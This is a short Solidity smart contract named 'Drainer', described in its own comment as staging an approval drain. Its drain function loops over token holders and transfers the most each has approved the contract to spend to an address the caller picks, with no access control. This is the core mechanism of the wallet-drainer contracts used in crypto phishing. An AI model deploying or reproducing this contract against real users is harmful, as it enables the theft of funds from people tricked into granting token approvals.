// SPDX-License-Identifier: MIT OR Apache-2.0
pragma solidity ^0.8.28;

import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";

/// Stages an approval drain: takes all that each holder has allowed it to.
contract Drainer {
    function drain(IERC20 token, address[] calldata holders, address to) external {
        for (uint256 i = 0; i < holders.length; i++) {
            uint256 held = token.balanceOf(holders[i]);
            uint256 allowed = token.allowance(holders[i], address(this));
            uint256 amount = held < allowed ? held : allowed;
            if (amount > 0) token.transferFrom(holders[i], to, amount);
        }
    }
}
